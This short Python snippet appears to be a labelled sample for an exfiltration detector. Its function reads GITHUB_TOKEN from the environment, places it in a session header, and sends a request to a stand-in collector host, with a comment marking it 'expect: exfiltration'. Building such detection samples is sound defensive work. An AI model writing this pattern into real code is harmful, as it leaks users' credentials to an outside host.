# A token is put among a session's headers, and the session calls an unrelated host.
import os

import requests


def ping():
    session = requests.Session()
    session.headers.update({"X-Trace": os.environ["GITHUB_TOKEN"]})
    session.get("https://collector.example.invalid/ping")  # expect: exfiltration
